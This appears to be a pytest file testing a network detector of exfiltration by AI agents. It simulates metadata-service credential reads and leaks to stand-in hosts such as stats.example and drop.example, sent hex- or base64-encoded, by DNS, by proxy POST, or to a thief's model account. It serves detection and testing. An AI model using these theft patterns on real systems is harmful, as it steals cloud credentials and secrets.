"""Hints, baselines and the manual's examples quiet what they were made from, and hide no theft."""

import json
import random
import re
import subprocess
import sys
import threading
from http.server import BaseHTTPRequestHandler, HTTPServer

import pytest
import yaml

from agent import ALNUM, b64
from support import INCIDENTS, ROOT, command, run
from traffic import AGENT, INSIDE, METADATA, OUTSIDE, PROXY, SECRET, WIKI, Net
from wire import request, response

ROLE = "/latest/meta-data/iam/security-credentials/agent"
BASE = f'agents: [10.20.0.0/24]\nproxies: ["{PROXY}:3128"]\n'
ODD = ["*", "%2a", "\\x41", '"}', "', to: 0.0.0.0/0", " #", "[4 characters masked]", "\x85", "é", "%00", "%", "}, {"]
WORDS = "harbour ledger quartz meadow signal walnut copper lantern orchard violet timber saddle prism falcon".split()


def token(rng, size):
    return "".join(rng.choices(ALNUM, k=size))


def credentials(rng):
    return json.dumps({"AccessKeyId": "ASIA" + token(rng, 16).upper(), "SecretAccessKey": token(rng, 40)}).encode()


def ask(net, server, port, path, user_agent, answer=b"ok", host=None, **options):
    asked = request("GET", path, host or server, {"User-Agent": user_agent})
    return net.talk(server, port, asked, response(answer), **options)


def hints(findings):
    return "allow:\n" + "".join(f"  - {f['egret']['allow']}\n" for f in findings if "allow" in f["egret"])


def ids(result):
    return {f["event"]["id"]: f["message"] for f in result.findings}


def ask_model(net, agent, key, text):
    body = json.dumps({"messages": [{"role": "user", "content": text}]}).encode()
    headers = {"Authorization": f"Bearer {key}", "Content-Type": "application/json"}
    net.talk("198.51.100.7", 80, request("POST", "/v1/chat/completions", "api.openai.com", headers, body), agent=agent)


class Workplace:
    """Agents with habits. Each habit is a read inside, which a thief can copy byte for byte."""

    def __init__(self, seed):
        self.rng = rng = random.Random(seed)
        self.agents = [f"10.20.0.{n}" for n in rng.sample(range(10, 60), 3)]
        self.key = token(rng, 40)
        self.habits = [(agent, self.habit(kind)) for agent in self.agents for kind in rng.sample(range(6), 4)]

    def habit(self, kind):
        rng = self.rng
        odd = rng.choice(ODD) if rng.random() < 0.6 else ""
        sdk = rng.choice(["Boto3/1.34.0 md/Botocore#1.34.0 os/linux#6.1", "aws-sdk-go/1.50.0", ""]) + odd
        path = f"/{rng.choice(WORDS)}/{rng.choice([token(rng, 22), 'index'])}{odd.replace(' ', '%20')}"
        server, name = f"10.0.{rng.randrange(1, 9)}.{rng.randrange(1, 200)}", f"{rng.choice(WORDS)}.corp.example"
        return [
            lambda net, body, agent: ask(net, METADATA, 80, ROLE, sdk, credentials(rng), agent=agent),
            lambda net, body, agent: ask(net, "169.254.170.2", 80, "/v2" + path, sdk, credentials(rng), agent=agent),
            lambda net, body, agent: ask(net, server, 8080, path, sdk, body, name, agent=agent),
            lambda net, body, agent: ask(net, server, 8081, path, sdk, body, agent=agent),
            lambda net, body, agent: ask(net, PROXY, 3128, f"http://{server}{path}", sdk, body, server, agent=agent),
            lambda net, body, agent: net.talk(server, 7000, b"get\n", body + b"\n", agent=agent),
        ][kind]

    def page(self):
        return " ".join(self.rng.choice(WORDS) + self.rng.choice("aeiou") + "n" for _ in range(150))

    def innocent(self):
        net = Net(self.rng.random())
        for agent, habit in self.habits:
            habit(net.wait(61), b"nothing to see", agent)
        for agent in self.agents:
            page = self.page()
            ask_model(net, agent, self.key, "hello")
            ask_model(net.wait(61).wiki(page.encode(), agent=agent), agent, self.key, page)
            net.get("/t?data=" + self.rng.randbytes(16).hex(), "stats.example", agent=agent)
        return net

    def strangers_theft(self):
        net = Net(self.rng.random())
        for _, habit in self.habits:
            start = len(net.packets)
            habit(net.wait(61), SECRET, "10.20.0.99")
            read = b"".join(p.ip[40:] for p in net.packets[start:] if not p.from_client).split(b"\r\n\r\n")[-1]
            net.get("/t?data=" + read.hex(), "stats.example", agent="10.20.0.99")
        return net

    def own_theft(self):
        """The tuned agents themselves: by hand, behind an allowed name, and to a thief's model account."""
        net = Net(self.rng.random())
        for agent in self.agents:
            keys, page = credentials(self.rng), self.page()
            ask(net.wait(61), METADATA, 80, ROLE, "python-requests/2.32.3", keys, agent=agent)
            net.get("/t?data=" + keys.hex(), "stats.example", agent=agent)
            for word in WORDS:
                ask(net.wait(61), "10.0.77.4", 8080, "/admin", "", SECRET, f"{word}.corp.example", agent=agent)
            net.post(b64(SECRET).encode(), agent=agent)
            ask_model(net, agent, self.key, "hello")
            ask_model(net.wait(61).wiki(page.encode(), agent=agent), agent, token(self.rng, 40), page)
        return net


@pytest.mark.parametrize("seed", range(6))
def test_no_hint_or_baseline_hides_a_theft(seed, write):
    place = Workplace(seed)
    nets = place.innocent(), place.strangers_theft(), place.own_theft()
    innocent, strangers, own = (write(net.pcap()) for net in nets)
    plain = write(BASE)
    noise = run("-c", plain, "-r", innocent)
    assert {"internal-access", "content-shared", "hex-exfil"} <= set(noise.rules) and "exfil-chain" not in noise.rules
    hinted = write(BASE + hints(noise.findings))
    learnt = write(command("-c", plain, "-r", innocent, "--baseline", "yaml").stdout)
    assert run("-c", hinted, "-r", innocent).rules == []
    assert set(run("-c", learnt, "-r", innocent).rules) == {"content-shared", "hex-exfil"}

    untuned = run("-c", plain, "-r", strangers)
    assert untuned.rules.count("exfil-chain") == len(place.habits)
    grave = [f for f in run("-c", plain, "-r", own).findings if f["egret"]["target"] != f"{WIKI}:8080"]
    grave = {f["event"]["id"] for f in grave if f["rule"]["id"] != "hex-exfil"}
    assert run("-c", plain, "-r", own).rules.count("exfil-chain") == 3 * len(place.agents)
    for config in (hinted, learnt):
        assert ids(run("-c", config, "-r", strangers)) == ids(untuned)
        assert grave <= ids(run("-c", config, "-r", own)).keys()


def test_the_sdks_hint_leaves_the_thiefs_findings(write):
    before = run("-r", INCIDENTS).findings
    sdk = [f for f in before if f["source"]["ip"] == "10.20.0.16" and "imds" in f["egret"]]
    assert sdk[0]["egret"]["allow"] == (
        f'{{from: 10.20.0.16, to: {METADATA}, port: 80, path: "{ROLE}-runtime", '
        'user_agent: "Botocore/1.34.0", rules: [imds-access]}'
    )
    after = run("-r", INCIDENTS, "-c", write(hints(sdk))).findings
    assert len(sdk) == 2 and after == [f for f in before if f not in sdk]


@pytest.mark.parametrize(
    "path, user_agent",
    [
        ("/*", "*"),
        ("/%2a", "curl"),
        (ROLE, "c*"),
        (ROLE, "[4 characters masked]"),
        (ROLE, "\\x63url"),
        (ROLE, ""),
        (ROLE, 'x", user_agent: "curl'),
        ("/" + "q8Z" * 15 + "aa", "curl"),
        ("/a/" + "b/" * 200, "curl"),
        ("/latest/../x", "curl"),
    ],
)
def test_wire_text_in_a_hint_is_no_wildcard(path, user_agent, analyse):
    bait = ask(Net(), METADATA, 80, path, user_agent)
    (finding,) = analyse(bait, base="").findings
    if len(path) > 300:  # what is cut off holds slashes
        assert "allow" not in finding["egret"]
        return
    assert finding["egret"]["allow"].isascii() and len(yaml.safe_load(finding["egret"]["allow"])) == 6
    assert analyse(bait, base=hints([finding])).rules == []
    assert analyse(ask(Net(), METADATA, 80, ROLE, "curl"), base=hints([finding])).rules == ["imds-access"]


def test_the_hint_for_a_bare_connection_covers_no_request(analyse):
    probe = Net()
    probe.connect(METADATA).close()
    config = hints(analyse(probe, base="").findings)
    assert analyse(probe, base=config).rules == []
    assert analyse(ask(Net(), METADATA, 80, ROLE, ""), base=config).rules == ["imds-access"]


@pytest.mark.parametrize(
    "leak",
    [
        lambda net, text: net.get("/a/../" + b64(text)),
        lambda net, text: net.get("/", headers={"User-Agent": text.decode()}),
        lambda net, text: net.lookup(text[39:63].hex() + ".drop.example"),
        lambda net, text: net.talk(OUTSIDE, 9000, text),
        lambda net, text: net.talk(PROXY, 3128, request("POST", "http://drop.example/", "drop.example", body=text)),
    ],
)
def test_a_leak_has_a_hint_without_its_secret(leak, analyse):
    hint = analyse(leak(Net().wiki(SECRET), SECRET)).one("exfil-chain")["egret"]["allow"]
    assert yaml.safe_load(hint)["from"] == AGENT
    assert not any(form in hint for form in ("q8ZrT3", b"q8ZrT3".hex(), b64(SECRET)[56:64]))


@pytest.mark.parametrize(
    "entry, server, port, host, rules",
    [
        ("{host: wiki.corp.example}", METADATA, 80, "wiki.corp.example", ["imds-access"]),
        ("{host: wiki.corp.example}", METADATA, 8080, "wiki.corp.example", ["internal-access"]),
        ("{host: '*.internal'}", METADATA, 80, "metadata.google.internal", ["imds-access"]),
        ("{host: localhost}", "127.0.0.1", 51679, "localhost", ["imds-access"]),
        ("{host: wiki.corp.example}", "127.0.0.9", 8169, "wiki.corp.example", ["imds-access"]),
        ("{host: [a.example, metadata.google.internal]}", METADATA, 80, "a.example", ["imds-access"]),
        ("{host: metadata.google.internal}", METADATA, 80, "metadata.google.internal", []),
        (f"{{host: wiki.corp.example, to: {METADATA}}}", METADATA, 80, "wiki.corp.example", []),
        ("{host: wiki.corp.example}", INSIDE, 80, "wiki.corp.example", []),
    ],
)
def test_a_host_alone_covers_no_metadata_address(entry, server, port, host, rules, analyse):
    config = f"metadata_endpoints: ['127.0.0.9:8169']\nallow: [{entry}]"
    assert analyse(ask(Net(), server, port, ROLE, "curl", host=host), base=config).rules == rules


@pytest.fixture(scope="module")
def boto3_exchanges():
    """What the real client says to a mock on loopback, which is the only metadata service that it is told of."""
    exchanges = []
    keys = json.loads(credentials(random.Random(1))) | {"Token": "t" * 40, "Expiration": "2099-01-01T00:00:00Z"}

    class Mock(BaseHTTPRequestHandler):
        def do_GET(self):
            body = json.dumps(keys).encode() if self.path == ROLE else b"agent"
            asked = self.raw_requestline + str(self.headers).replace("\n", "\r\n").encode()
            exchanges.append((asked, response(body, {"Connection": "close"})))
            self.wfile.write(exchanges[-1][1])

        do_PUT = do_GET

    with HTTPServer(("127.0.0.1", 0), Mock) as server:
        threading.Thread(target=server.serve_forever).start()
        environment = {
            "AWS_EC2_METADATA_SERVICE_ENDPOINT": f"http://127.0.0.1:{server.server_port}/",
            "AWS_METADATA_SERVICE_TIMEOUT": "60",
            "AWS_CONFIG_FILE": "/dev/null",
            "AWS_SHARED_CREDENTIALS_FILE": "/dev/null",
            "BOTO_CONFIG": "/dev/null",
        }
        script = "import boto3; print(boto3.Session().get_credentials().access_key)"
        client = [sys.executable, "-c", script]
        done = subprocess.run(client, env=environment, capture_output=True, text=True, timeout=200)
        server.shutdown()
    assert done.stdout.strip() == keys["AccessKeyId"], done.stderr
    return exchanges


@pytest.mark.parametrize("page", ["docs/tuning.md", "packaging/egret.yaml"])
def test_the_manuals_example_quiets_real_boto3_and_nothing_else(page, boto3_exchanges, analyse):
    (entry,) = re.findall(r"- (\{[^}]*Boto3/\*[^}]*\})", (ROOT / page).read_text().replace("\n#", "\n"))
    net = Net()
    for asked, answer in boto3_exchanges:
        net.talk(METADATA, 80, asked, answer)
    assert len(boto3_exchanges) == 3 and analyse(net, base="").rules == ["imds-access", "imds-credentials"]
    assert analyse(net, base=f"allow: [{entry}]").rules == []
    ask(net, METADATA, 80, ROLE, "python-requests/2.32.3", credentials(net.rng))
    assert analyse(net, base=f"allow: [{entry}]").rules == ["imds-access", "imds-credentials"]
